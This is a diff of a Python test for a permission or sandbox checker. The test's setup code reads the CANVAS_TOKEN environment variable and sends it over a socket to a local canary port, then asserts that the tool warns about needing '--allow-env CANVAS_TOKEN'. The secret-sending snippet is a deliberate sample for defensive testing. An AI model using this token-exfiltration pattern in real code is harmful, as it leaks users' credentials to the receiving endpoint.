@@ -104,7 +104,8 @@ def test_a_bot_that_needs_a_key_and_the_network_is_told_so(tmp_path, canaries):
     setup = f"""
 import urllib.request, socket, ssl
 ssl.create_default_context()
-socket.create_connection(("localhost", {canaries.port})).sendall(os.environ["CANVAS_TOKEN"].encode())
+service = socket.create_connection(("localhost", {canaries.port}))
+service.sendall(os.environ["CANVAS_TOKEN"].encode())
 """
     played = cup(tmp_path, setup)
     assert "--allow-env CANVAS_TOKEN" in played.warnings[0]
